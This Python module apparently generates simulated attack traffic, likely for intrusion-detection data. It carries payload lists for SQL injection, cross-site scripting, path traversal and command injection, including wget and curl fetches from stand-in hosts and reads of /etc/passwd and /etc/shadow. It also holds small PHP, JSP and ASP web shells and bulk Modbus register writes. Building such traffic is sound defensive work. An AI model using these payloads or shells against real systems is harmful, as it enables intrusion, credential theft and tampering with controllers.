"""Injection into web applications and controllers. The strings are inert textbook examples."""

from collections.abc import Callable, Sequence
from functools import partial
from urllib.parse import quote, quote_plus

from tools.traffic import messages
from tools.traffic.builder import TcpConnection, TrafficBuilder
from tools.traffic.headers import Host
from tools.traffic.protocols import http

# In each template, {n} is a number and {w} is a word.
_SQL_PREFIXES = ("{n}", "{n}'", "{w}'", "'", '{w}"', "{n})", "{w}')", "-{n}'")
_SQL_SUFFIXES = ("-- ", "-- {w}", "#", "--", "/*", "", " AND '{w}'='{w}")
_SQL_TECHNIQUES = (
    (" OR 1=1", " OR '{n}'='{n}'", " OR {n}={n}", " or 'a'='a'"),
    (
        " UNION SELECT NULL,NULL,NULL",
        " UNION ALL SELECT {n},version()",
        " union select user,password from users",
        " UNION SELECT table_name,NULL FROM information_schema.tables",
    ),
    (" AND {n}={n}", " AND ASCII(SUBSTRING((SELECT database()),1,1))>{n}", " AND (SELECT COUNT(*) FROM {w})>0"),
    (" AND SLEEP(5)", " AND (SELECT {n} FROM (SELECT(SLEEP(5))){w})", "; WAITFOR DELAY '0:0:5'", " OR pg_sleep(5)"),
    ("; DROP TABLE {w}", "; INSERT INTO {w} VALUES({n})", "; SELECT {n} FROM {w}", "; UPDATE {w} SET a={n}"),
    (
        " AND EXTRACTVALUE({n},CONCAT(0x7e,version()))",
        " AND {n}=CONVERT(int,@@version)",
        " AND {n}=CAST((SELECT {w}) AS int)",
    ),
)
_SCRIPT_PREFIXES = ("", "", '">', "'>", "</title>", "{w}")
_SCRIPTS = (
    "<script>alert({n})</script>",
    "<script>alert(document.cookie)</script>",
    "<img src=x onerror=alert({n})>",
    "<svg/onload=alert('{w}')>",
    "<body onload=prompt({n})>",
    '<iframe src="javascript:alert({n})">',
    "<script src=http://{w}.example/a.js></script>",
    '" onmouseover="alert({n})',
    "javascript:alert({n})",
)
_TRAVERSAL_FILES = (
    "etc/passwd",
    "etc/passwd",
    "etc/shadow",
    "windows/win.ini",
    "boot.ini",
    "proc/self/environ",
    "{w}.conf",
)
_COMMAND_FORMS = (";%s", "; %s", "|%s", " | %s", " && %s", " || %s", "`%s`", "$(%s)", ";%s;", "\n%s")
_COMMANDS = (
    "id",
    "whoami",
    "uname -a",
    "cat /etc/passwd",
    "ls -la /",
    "sleep 5",
    "ping -c 3 192.0.2.1",
    "echo {w}",
    "wget http://192.0.2.1/{w}",
    "curl http://{w}.example/",
    "/bin/sh -c id",
    "cmd /c dir",
)
_WEB_SHELLS = (
    ("php", "<?php system('id'); ?>"),
    ("php", "<?php echo shell_exec('whoami'); ?>"),
    ("phtml", "<?php passthru('id'); ?>"),
    ("jpg.php", "GIF89a<?php eval(base64_decode('Ow==')); ?>"),
    ("jsp", '<% Runtime.getRuntime().exec("id"); %>'),
    ("asp", '<% eval("1") %>'),
)
_LOCATIONS = (
    "query",
    "query",
    "query",
    "query",
    "form",
    "form",
    "json",
    "multipart",
    "Cookie",
    "User-Agent",
    "Referer",
)


def add_modbus_writes(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    """Overwrite at least 100 of a controller's registers with each request."""
    connection = TcpConnection(builder, 0, attacker, target, 502, 0.002).perform_handshake()
    for transaction_id, time in enumerate(builder.generate_times(builder.sample_log_uniform(0.05, 0.2), 2000, 0.01)):
        connection.time = max(connection.time, time)
        request, response = messages.build_modbus_exchange(transaction_id, 16, builder.rng.randint(100, 123))
        connection.exchange_messages(request, response, acknowledged=False)


def _encode_every_byte(text: str) -> str:
    return "".join(f"%{byte:02x}" for byte in text.encode())


_ENCODERS: tuple[Callable[[str], str], ...] = (
    quote_plus,
    partial(quote, safe=""),
    partial(quote, safe="/'()=,;<>|*$`\":@"),
    lambda text: quote(quote(text, safe=""), safe=""),
)


def _add_injections(
    builder: TrafficBuilder,
    attacker: Host,
    target: Host,
    sample_template: Callable[[], str],
    locations: Sequence[str] = _LOCATIONS,
    tool_agents: Sequence[str] = (),
) -> None:
    """Send 3 to 80 values from `sample_template` in one parameter. The held-out variant percent-encodes every byte."""
    rng, client, path = builder.rng, http.HttpClient(builder, attacker, target), http.sample_path(builder)
    client.sample_tool_agent(tool_agents)
    location, name = builder.choose_variant(locations, ("query", "form")), rng.choice(http.PARAMETER_NAMES)
    encode = builder.choose_variant(_ENCODERS, (_encode_every_byte,))
    status_codes = rng.choice(((200,), (200,), (200, 500), (302,), (200, 400, 403, 404)))
    request_count = rng.randint(3, 5) if builder.sample_bernoulli(0.4) else builder.sample_count(6, 80)
    for time in builder.generate_times(builder.sample_log_uniform(0.02, 15), request_count, 0):
        value = sample_template().format(n=builder.sample_count(1, 9999), w=builder.sample_word(3, 8))
        client.send_parameter(time, path, location, name, value, encode(value), rng.choice(status_codes))


def _randomize_case(builder: TrafficBuilder, template: str) -> str:
    text = "".join(builder.rng.choice((letter.lower(), letter.upper())) for letter in template)
    return text.replace("{N}", "{n}").replace("{W}", "{w}")


def add_sql_injection(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    rng = builder.rng
    techniques = rng.sample(_SQL_TECHNIQUES, builder.sample_count(1, len(_SQL_TECHNIQUES)))
    separator, mixes_case = rng.choice((" ", " ", " ", " ", "/**/")), builder.sample_bernoulli(0.2)

    def sample_template() -> str:
        clause = rng.choice(rng.choice(techniques)).replace(" ", separator)
        clause = _randomize_case(builder, clause) if mixes_case else clause
        return rng.choice(_SQL_PREFIXES) + clause + rng.choice(_SQL_SUFFIXES)

    _add_injections(builder, attacker, target, sample_template, tool_agents=("sqlmap/1.8#stable",))


def add_cross_site_scripting(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    def sample_template() -> str:
        template = builder.rng.choice(_SCRIPT_PREFIXES) + builder.rng.choice(_SCRIPTS)
        return _randomize_case(builder, template) if builder.sample_bernoulli(0.15) else template

    _add_injections(builder, attacker, target, sample_template)


def add_path_traversal(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    rng = builder.rng

    def sample_template() -> str:
        return rng.choice(("../", "../", "../", "..\\", "....//")) * rng.randint(2, 9) + rng.choice(_TRAVERSAL_FILES)

    _add_injections(
        builder, attacker, target, sample_template, ("query", "query", "path", "path", "form", "json", "Cookie")
    )


def add_command_injection(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    rng = builder.rng

    def sample_template() -> str:
        return rng.choice(("", "192.0.2.1", "{w}", "{n}")) + rng.choice(_COMMAND_FORMS) % rng.choice(_COMMANDS)

    _add_injections(builder, attacker, target, sample_template)


def add_web_shell_upload(builder: TrafficBuilder, attacker: Host, target: Host) -> None:
    """Upload server-side scripts, and sometimes request them with a command."""
    rng, client, path = builder.rng, http.HttpClient(builder, attacker, target), http.sample_path(builder)
    uses_put = builder.sample_bernoulli(0.2)
    for time in builder.generate_times(builder.sample_log_uniform(0.2, 15), builder.sample_count(3, 12), 0):
        extension, script = rng.choice(_WEB_SHELLS)
        filename, content = (
            f"{builder.sample_word(1, 10)}.{extension}",
            script.encode() + b"\n" * builder.sample_count(1, 3000),
        )
        if uses_put:
            client.send_request(
                time, f"/uploads/{filename}", 201, method="PUT", body=content, content_type="text/plain"
            )
        else:
            content_type = rng.choice(("application/x-php", "application/octet-stream", "text/plain"))
            body = http.build_multipart_body("file", content, filename, content_type)
            client.send_request(time, path, body=body, content_type=http.MULTIPART_TYPE)
        if builder.sample_bernoulli(0.5):
            client.send_request(time + 0.1, f"/uploads/{filename}?cmd={quote_plus(rng.choice(_COMMANDS[:5]))}")
